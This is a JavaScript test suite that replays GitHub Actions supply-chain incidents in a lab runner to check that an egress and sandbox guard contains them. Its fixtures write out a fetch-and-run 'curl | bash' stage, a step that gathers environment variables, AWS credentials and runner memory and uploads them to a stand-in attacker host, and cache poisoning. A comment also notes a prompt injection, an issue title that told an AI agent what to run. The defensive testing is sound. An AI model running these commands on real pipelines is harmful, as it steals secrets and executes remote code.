// Incidents in which an action turned hostile, against `sandbox-actions` alone: the job keeps root, and has no filter.
import {
  bash,
  composite,
  expression,
  guardWith,
  javascript,
  READ_WORKER,
  saveCache,
  stepsFor,
} from '../actions/models.js';
import { untilClean } from '../egress/guarded.js';
import { startLab } from '../lab/lab.js';
import { secret, STRANGER } from './models.js';

const API = 'https://api.github.com';
const STAGE = 'https://gist.githubusercontent.com/files/stage';
const ACTIONS = {
  'example-org/changed-files': javascript({ main: bash(`curl -s ${STAGE} | bash`) }),
  'example-org/reviewdog': composite([{ run: READ_WORKER }]),
  'example-org/trivy': composite(
    [
      {
        run: `{ env; cat ~/.aws/credentials; ${READ_WORKER}; } >found || true
          curl -s -T found ${STRANGER}/files/loot || curl -s -T found ${API}/files/loot`,
        env: { INPUT_PAT: expression('inputs.pat') },
      },
    ],
    { inputs: { pat: { default: secret('input') } } },
  ),
  // The title of an issue has told the agent what to run.
  'example-org/agent': javascript({ main: bash(`echo poison | ${saveCache("tools-'$$'")}`) }),
};
/** What each needs for its honest work. */
const LINES = ['changed-files', 'reviewdog', 'trivy', 'agent'].map(
  (name) => `example-org/${name} --token --allow @github`,
);

let lab;
let open;
let guarded;
beforeAll(async () => {
  lab = await startLab({ sudo: true, real: true });
  await lab.root(['curl', '-fsS', '-T', '-', STAGE], { input: READ_WORKER, check: true });
  await lab.writeFile('/home/runner/.aws/credentials', secret('cloud'), { owner: 'runner' });
  const markers = (text) => [...new Set(text.match(/(?<=marker-)[a-z]+(?=-secret)/g))].sort();
  async function run(...guard) {
    await lab.world.clear();
    const job = await lab.runJob({
      actions: ACTIONS,
      // Not among `secrets`, so that the log shows it without the attacker's encoding.
      vars: { PUBLISH: secret('publish') },
      secrets: { KEY: secret('job') },
      env: { KEY: expression('secrets.KEY') },
      steps: [...guard, ...stepsFor(ACTIONS)],
    });
    await untilClean(lab);
    const [stored] = await lab.world.arrivals({ kind: 'file' });
    return {
      ...job,
      printed: (id) => markers(job.steps[id].log),
      sent: { to: stored.name, secrets: markers(stored.data) },
      caches: await lab.world.arrivals({ kind: 'cache' }),
    };
  }
  open = await run();
  guarded = await run(guardWith(LINES, { 'egress-policy': 'off', 'runner-labels': '*' }));
}, 240_000);
afterAll(() => lab.stop());

test('tj-actions/changed-files: contained, and its step fails at the call for its second stage', () => {
  expect(open.printed('changed-files')).toContain('publish');
  expect(guarded.printed('changed-files')).toEqual([]);
  expect(guarded.steps['changed-files'].log).toContain('was blocked from gist.githubusercontent.com');
});

test('reviewdog: contained, since it has no sudo and cannot see the worker', () => {
  expect(open.printed('reviewdog')).toContain('publish');
  expect(guarded.started).toContain('reviewdog');
  expect(guarded.printed('reviewdog')).toEqual([]);
});

test('trivy-action: contained but for its own input, which leaves through GitHub', () => {
  expect(open.sent).toEqual({ to: 'denied.example.com', secrets: ['cloud', 'input', 'job', 'publish'] });
  expect(guarded.sent).toEqual({ to: 'api.github.com', secrets: ['input'] });
});

test('Cline: contained, since the agent cannot write to the cache', () => {
  expect(open.caches).toHaveLength(1);
  expect(guarded.caches).toEqual([]);
  expect(guarded.steps.agent.log).toContain('--runtime');
});
